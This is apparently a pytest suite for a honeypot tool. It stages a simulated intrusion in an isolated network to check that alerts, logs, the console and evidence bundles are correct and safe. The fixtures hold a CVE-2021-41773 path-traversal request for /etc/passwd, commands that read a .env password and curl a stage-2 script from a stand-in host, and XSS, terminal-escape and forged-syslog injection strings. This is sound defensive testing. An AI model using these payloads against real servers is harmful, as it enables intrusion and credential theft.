"""One visit of each kind, as an analyst sees it in the terminal, the console and every output."""

import contextlib
import hashlib
import ipaddress
import json
import os
import re
import signal
import subprocess
import urllib.error
import urllib.request
from types import SimpleNamespace

import pytest

from harness.browser import Page
from harness.client import TLS13
from harness.debian import promtool, unpacked
from harness.host import wait_for
from harness.intruder import SHELL, Intruder
from harness.network import ip, new_network
from harness.sinks import Rsyslog, Webhook, whole_lines
from harness.site import KIPPER, Site, kipper
from harness.story import events, export, story

SERVER, VISITOR, FORWARDED = "198.19.0.1", "198.18.77.1", "198.18.77.200"
DROPPED = b"#!/bin/sh\necho dropped\n"
STEPS = [
    ("request", "/etc/passwd"),
    ("read", "/etc/passwd"),
    ("exec", "id"),
    ("read", "/.env"),
    ("write", "/tmp/tool.sh"),
    ("exec", "curl"),
    ("dns", "files.example"),
    ("connect", ":80"),
    ("sent", "GET /stage2.sh"),
    ("end", "the client closed"),
]
MARKUP = "<img src=x onerror=alert(1)><!channel>`"
HOSTILE = MARKUP.encode() + b"\x1b[2J\r\n<13>1 forged\xff\xe2\x80\xae"
ESCAPED = MARKUP + r"\x1b[2J\r\n<13>1 forged\xff\u202e"


@pytest.fixture(scope="module")
def team(tmp_path_factory):
    """A site with every kind of output, in a network of its own."""
    unpacked("rsyslog", "rsyslog-gnutls"), promtool()
    with contextlib.ExitStack() as stack:
        stack.enter_context(new_network())
        ip(f"address add {SERVER}/32 dev lo", "route add local 198.18.0.0/16 dev lo")
        team = SimpleNamespace(
            secured=stack.enter_context(Rsyslog(tmp_path_factory.mktemp("tls"), tls=True)),
            plain=stack.enter_context(Rsyslog(tmp_path_factory.mktemp("tcp"), tls=False)),
            webhook=stack.enter_context(Webhook()),
            file=tmp_path_factory.mktemp("log") / "events.jsonl",
        )
        settings = [
            'node = "web-1"\nheartbeat = "1s"\ndecoys.warm = 2\nmetrics.listen = "127.0.0.1:0"\n',
            team.secured.output(),
            team.plain.output(threshold="interaction"),
            team.webhook.output("/json", "heartbeats = true"),
            team.webhook.output("/slack", 'format = "slack"'),
            f'[[output]]\ntype = "file"\npath = "{team.file}"',
        ]
        addresses = "--address=127.0.0.1", f"--address={SERVER}"
        team.site = stack.enter_context(Site("apache", *addresses, "--settings", "".join(settings)))
        team.console = team.site.command("console").stdout.strip()
        yield team


@pytest.fixture(scope="module")
def intrusion(team):
    site = team.site
    with Intruder(site, address=SERVER, source=VISITOR, tls=TLS13) as intruder:
        headers = [f"X-Forwarded-For: {FORWARDED}", "X-Api-Key: stolen-key-1234"]
        passwd = intruder.connection.request(
            "GET /icons/.%2e/.%2e/.%2e/.%2e/etc/passwd", b"", headers
        )
        assert b"root:" in passwd.body
        assert "www-data" in intruder.run("id")
        team.password = re.search("DB_PASSWORD=(.*)", intruder.run(f"cat {site.dir}/.env"))[1]
        intruder.run(f"printf '{DROPPED.decode()}' >/tmp/tool.sh")
        forwarded = f"-H 'X-Forwarded-For: {FORWARDED}'"
        intruder.run(
            f"curl -s -u 'shop:{team.password}' {forwarded} http://files.example/stage2.sh"
        )
    return story(site, intruder.connection)


@pytest.fixture(scope="module")
def hostile(team):
    octal = "".join(f"\\{byte:03o}" for byte in HOSTILE)
    with Intruder(team.site, source="127.0.9.1") as intruder:
        intruder.run(f'text=$(printf "{octal}"); /bin/true "$text"; echo x >"/tmp/$text"')
        intruder.connection.send(
            b"GET /" + HOSTILE.replace(b"\r\n", rb"\r\n") + b" HTTP/1.1\r\n\r\n"
        )
        intruder.connection.read()
    return story(team.site, intruder.connection)


def assert_steps_in_order(lines):
    remaining = iter(lines)
    for kind, text in STEPS:
        assert any(re.search(rf"\b{kind} .*{re.escape(text)}", line) for line in remaining), (
            f"no {kind} {text} at its place in:\n" + "\n".join(lines)
        )


def sent_of(told, read):
    """An incident's events at an output, once the last has come."""

    def complete():
        own = [each for each in read() if each["kipper"].get("incident") == told["id"]]
        return own and own[-1]["event"]["action"] == "end" and own

    return wait_for(complete, "the incident's last event")


def fetch(url, token=None, method="GET"):
    request = urllib.request.Request(url, method=method)
    if token:
        request.add_header("Authorization", f"Bearer {token}")
    try:
        with urllib.request.build_opener(urllib.request.ProxyHandler({})).open(request) as answer:
            return answer.status, answer.read()
    except urllib.error.HTTPError as refusal:
        return refusal.code, refusal.read()


def tshark(capture, shown, *fields):
    options = ["-n", "-o", "tcp.check_checksum:TRUE", "-Y", shown, "-T", "fields"]
    command = ["tshark", "-r", "-", *options, *(f"-e{field}" for field in fields)]
    done = subprocess.run(command, input=capture, capture_output=True, check=True)
    return [line.split("\t") for line in done.stdout.decode().splitlines()]


def test_the_terminal_shows_every_step_in_order(team, intrusion):
    command = team.site.command
    assert (intrusion["severity"], intrusion["tls"]) == ("interaction", True)
    assert not {"lost_events", "lost_bytes", "missing"} & set(intrusion)
    assert_steps_in_order(command("incidents", "show", intrusion["id"]).stdout.splitlines())
    [ran] = [each["process"] for each in events(intrusion, "exec") if each["text"] == "id"]
    assert (ran["executable"], ran["parent_name"]) == ("/usr/bin/id", "sh")
    [written] = events(intrusion, "write")
    assert written["file"]["sha256"] == hashlib.sha256(DROPPED).hexdigest()

    replay = command("incidents", "replay", intrusion["id"], "--speed=0").stdout
    said = ["> X-Api-Key: stolen-key-1234", "< root:x:0", "> id\n", "< uid=", team.password]
    assert [replay.index(each) for each in said] == sorted(replay.index(each) for each in said)
    assert "/bin/sh; id; cat " in command("incidents", "list", "--severity=interaction").stdout


def test_syslog_shows_every_step_in_order(team, intrusion):
    # The second has a threshold that the first steps were under when they happened.
    for server in (team.secured, team.plain):
        assert_steps_in_order([each["message"] for each in sent_of(intrusion, server.events)])
    headers = [header for header, _ in team.secured.messages()]
    assert ["1", "warning", "web-1", "kipper", "exec"] in headers
    wait_for(lambda: b" info web-1 kipper heartbeat " in b"".join(team.plain.raw()), "a heartbeat")
    wait_for(lambda: b'"heartbeat"' in b"".join(team.webhook.raw("/json")), "one at the webhook")


def test_the_console_shows_every_step_in_order(team, intrusion):
    assert_steps_in_order(Page(f"{team.console}&incident={intrusion['id']}").items)
    overview = Page(team.console).text
    assert all(each in overview for each in ("web-1", "CVE-2021-41773", VISITOR, "apache decoys"))


def test_the_console_is_read_only_and_behind_its_token(team, intrusion):
    url, token = team.console.split("#token=")
    for path in ("status", "overview", "incidents", f"incidents/{intrusion['id']}"):
        statuses = [fetch(f"{url}api/{path}", each)[0] for each in (token, None, token[:-1])]
        assert statuses == [200, 401, 401]
    assert fetch(f"{url}api/incidents/{intrusion['id']}", token, "DELETE")[0] == 405
    assert fetch(f"{url}api/incidents?source=nowhere", token)[0] == 400
    assert fetch(f"{url}api/incidents/none", token)[0] == 404


def test_an_alert_stands_alone(team, intrusion):
    def posted():
        return [event for body in team.webhook.bodies("/json") for event in body["events"]]

    alert = sent_of(intrusion, posted)[-1]
    assert (alert["url"]["domain"], alert["source"]["ip"]) == ("localhost", VISITOR)
    assert (alert["vulnerability"]["id"], alert["observer"]["name"]) == ("CVE-2021-41773", "web-1")
    assert alert["kipper"]["outcome"] == "decoy"
    assert "id" in alert["kipper"]["commands"]
    parts = ("localhost", VISITOR, "CVE-2021-41773", "outcome decoy", "ran `id`")
    wait_for(
        lambda: any(
            all(p in body["text"] for p in parts) for body in team.webhook.bodies("/slack")
        ),
        "the message for Slack",
    )


def test_credentials_are_stored_and_never_sent(team, intrusion):
    sent_of(intrusion, team.secured.events)
    sent_of(intrusion, lambda: map(json.loads, whole_lines(team.file)))
    sent = b"".join([*team.secured.raw(), team.file.read_bytes(), *team.webhook.raw("/json")])
    assert b"X-Api-Key: ***" in sent
    for credential in (team.password, "stolen-key-1234"):
        assert credential in json.dumps(events(intrusion, "request", "exec"))
        assert credential.encode() not in sent


def test_the_bundle_holds_the_evidence(team, intrusion, tmp_path):
    files = export(team.site, intrusion)
    assert files["files/" + hashlib.sha256(DROPPED).hexdigest()] == DROPPED
    assert json.loads(files["incident.json"]) == intrusion
    assert hashlib.sha256(files["decoy.bin"]).hexdigest().encode() in files["SHA256SUMS"]
    shown = "http.request || http.response || dns.a"
    rows = tshark(files["capture.pcapng"], shown, "ip.src", "http.request.uri", "dns.qry.name")
    assert [uri for source, uri, _ in rows if source == VISITOR][:2] == [
        "/icons/.%2e/.%2e/.%2e/.%2e/etc/passwd",
        SHELL.split()[1],
    ]
    assert len(rows) == 2 * 6 + 1
    assert {"/stage2.sh", "files.example"} <= {cell for row in rows for cell in row}

    (tmp_path / "capture").write_bytes(files["capture.pcapng"])
    summary = json.loads(kipper("capture", "summary", "--json", tmp_path / "capture").stdout)
    visit, download = summary["flows"]
    [answer] = summary["dns_answers"]
    assert visit["client_bytes"] == len(files["client.bin"])
    assert (answer["name"], answer["value"] + ":80") == ("files.example.", download["server"])


@pytest.mark.parametrize("way", ["zero", "prefix"])
def test_an_anonymised_bundle_holds_no_address(team, intrusion, way):
    def found(files):
        reached = events(intrusion, "connect")[0]["destination"].split(":")[0]
        whole = b"".join(files.values())
        forms = [
            form
            for address in (VISITOR, SERVER, FORWARDED, reached)
            for form in (address.encode(), ipaddress.ip_address(address).packed)
        ]
        return [form in whole for form in forms].count(True)

    files = export(team.site, intrusion, "--anonymize", way)
    assert (found(export(team.site, intrusion)), found(files)) == (7, 0)
    shown = "http.x_forwarded_for || tcp.checksum.status == 0 || tcp.analysis.lost_segment"
    [[source, forwarded], [_, again]] = tshark(
        files["capture.pcapng"], shown, "ip.src", "http.x_forwarded_for"
    )
    assert (source, again) == (json.loads(files["incident.json"])["source_ip"], forwarded)
    differing = int(ipaddress.ip_address(source)) ^ int(ipaddress.ip_address(forwarded))
    assert (source == "0.0.0.0", differing.bit_length()) == {
        "zero": (True, 0),
        "prefix": (False, 8),
    }[way]


def is_inert(text):
    text = text.encode() if isinstance(text, str) else text
    return re.fullmatch(rb"[ -~\n]*", text) and not re.search(rb"(?m)^<13>", text)


def test_hostile_text_is_inert_in_the_terminal(team, hostile):
    kinds = {event["kind"] for event in hostile["events"] if ESCAPED[:45] in event["text"]}
    assert kinds == {"request", "exec", "write"}
    assert not is_inert(HOSTILE)
    for arguments in (["show", hostile["id"]], ["replay", "--speed=0", hostile["id"]], ["list"]):
        text = team.site.command("incidents", *arguments).stdout
        assert is_inert(text)
        assert MARKUP in text
    watching = [KIPPER, "--config", team.site.config, "incidents", "watch", "--since=1h"]
    with subprocess.Popen([*watching, "--source=127.0.9.1"], stdout=subprocess.PIPE) as watch:
        lines = [watch.stdout.readline() for _ in hostile["events"]]
        watch.terminate()
        watch.communicate()
    assert is_inert(b"".join(lines))
    assert ESCAPED.encode() in b"".join(lines)
    assert watch.returncode == 0


def test_hostile_text_is_inert_in_the_page(team, hostile):
    for view in (f"incident={hostile['id']}", "source=127.0.9.1"):
        page = Page(f"{team.console}&{view}")
        assert ESCAPED in page.text
        assert page.tags.count("img") == page.tags.count("script") == 1
        assert "onerror" not in page.attributes


def test_hostile_text_is_inert_in_every_output(team, hostile):
    sent = sent_of(hostile, team.secured.events)
    assert len(sent) == len(hostile["events"])
    assert [each["file"]["path"] for each in sent if each["event"]["action"] == "write"] == [
        "/tmp/" + ESCAPED
    ]
    [slack, *_] = wait_for(
        lambda: [
            body["text"] for body in team.webhook.bodies("/slack") if "onerror" in body["text"]
        ],
        "the message for Slack",
    )
    assert is_inert(slack)
    assert "<" not in slack
    assert all(line.count("`") % 2 == 0 for line in slack.splitlines())
    wait_for(lambda: b"onerror" in b"".join(team.webhook.raw("/json")), "the webhook")
    assert is_inert(b"".join([*team.secured.raw(), *team.webhook.raw("/json")]))


def test_metrics_pass_promtool_and_hold_no_visitors_text(team, hostile):
    status, text = fetch(team.site.status()["metrics"]["url"])
    subprocess.run([promtool(), "check", "metrics"], input=text, check=True)
    assert status == 200
    assert is_inert(text)
    assert b"onerror" not in text
    counted = re.findall(rb'kipper_attempts_total{outcome="decoy".*} (\d+)', text)
    assert sum(map(int, counted)) == team.site.count("decoy")


def probe(site, prepare=lambda connection: None):
    with site.connect() as connection:
        prepare(connection)
        site.enter_decoy(connection)
    return story(site, connection)


def tell_controller(site, path):
    socket = ["--unix-socket", site.dir / "state/admin.sock", "--noproxy", "*"]
    subprocess.run(["curl", "-sf", "-XPOST", *socket, f"http://controller{path}"], check=True)


def test_thresholds_test_marks_and_alerts(team):
    site = team.site
    own = probe(site, lambda each: tell_controller(site, f"/tests?source=127.0.0.1:{each.port}"))
    scanner = probe(site)
    assert (own["test"], "test" in scanner, scanner["severity"]) == (True, False, "probe")
    assert sent_of(own, team.secured.events)[0]["kipper"]["test"]

    tell_controller(site, "/alerts?text=the+patches+are+gone")
    assert re.search("ALERT .* the patches are gone", site.command("status").stdout)
    for read in (team.plain.raw, lambda: team.webhook.raw("/slack")):
        wait_for(lambda read=read: b"the patches are gone" in b"".join(read()), "the alert")
        assert scanner["id"].encode() not in b"".join(read())
    assert any(line.startswith(b"1 crit web-1 kipper alert") for line in team.plain.raw())


def test_the_file_is_opened_again_on_a_hang_up(team):
    wait_for(team.file.exists, "the file")
    rotated = team.file.rename(team.file.with_suffix(".1"))
    os.kill(team.site.controller_pid, signal.SIGHUP)
    wait_for(team.file.exists, "the new file")
    told = probe(team.site)
    sent_of(told, lambda: map(json.loads, whole_lines(team.file)))
    assert told["id"] not in rotated.read_text()


def test_an_output_that_was_down_catches_up_after_a_crash(team):
    site = team.site
    team.secured.__exit__()
    missed = probe(site)
    wait_for(lambda: site.status()["outputs"][0].get("error"), "the output to fail")
    with Intruder(site) as cut_short:
        cut_short.run("uname -a")
        wait_for(
            lambda: "uname -a" in site.incident(cut_short.connection).get("commands", []), "it"
        )
        site.kill_controller()
    site.start_controller()
    team.secured.__enter__()

    assert len(sent_of(missed, team.secured.events)) == len(missed["events"])
    last = sent_of(story(site, cut_short.connection), team.secured.events)[-1]
    assert last["message"].endswith("the controller died")
    assert "uname -a" in last["kipper"]["commands"]


def test_taken_ports_retention_and_holds(team):
    def observed():
        with site.connect() as connection:
            connection.probe(site.exploit)
        return site.incident(connection)["id"]

    taken = team.site.status()["console"]["url"].split("/")[2]
    settings = f'mode = "observe"\nconsole.listen = "{taken}"\nmetrics.listen = "{taken}"'
    with Site("nginx", "--settings", settings) as site:
        status = site.status()
        assert taken in status["console"]["error"]
        assert "in use" in status["metrics"]["error"]
        assert fetch(status["console"]["url"])[0] == 200

        held, _ = observed(), observed()
        site.command("incidents", "hold", held)
        site.reconfigure(lambda text: re.sub("retention = .*", "retention = '1s'", text))
        wait_for(lambda: site.status()["store"]["deleted"], "the other to expire")
        assert [(each["id"], each["held"]) for each in site.incidents()] == [(held, True)]
        assert "deleted 1 incidents older" in (site.dir / "logs/controller.log").read_text()


def test_a_leak_is_a_failure_of_safety(team):
    settings = "decoys.warm = 1\n" + team.webhook.output("/pager", 'threshold = "safety"')
    with Site("nginx", "--settings", settings, faults=True) as site:
        probe(site)
        site.await_warm()
        site.fault_file.write_text("leak-key")
        with site.connect() as connection:
            connection.probe(site.exploit)
        [[alert]] = [
            each["events"] for each in wait_for(lambda: team.webhook.bodies("/pager"), "it")
        ]
        assert alert["kipper"]["severity"] == "safety"
        assert "found key material" in alert["event"]["reason"]


@pytest.mark.parametrize(
    ("arguments", "cause"),
    [
        (["incidents", "list", "--since=yesterday"], "must be like 24h"),
        (["incidents", "list", "--severity=high"], "one of: probe, interaction, safety"),
        (["incidents", "watch", "--source=nowhere"], "not an IP address"),
        (["incidents", "replay", "none"], 'there is no incident "none"'),
        (["incidents", "hold", "none"], 'there is no incident "none"'),
        (["incidents", "export", "--patch=none"], "no incident matches"),
        (["incidents", "export", "--anonymize=some"], "one of: zero, prefix"),
        (["capture", "summary", __file__], "neither a pcap nor a pcapng"),
    ],
)
def test_bad_input_names_its_cause(team, arguments, cause):
    done = team.site.command(*arguments, check=False)
    assert done.returncode == 1
    assert cause in done.stderr
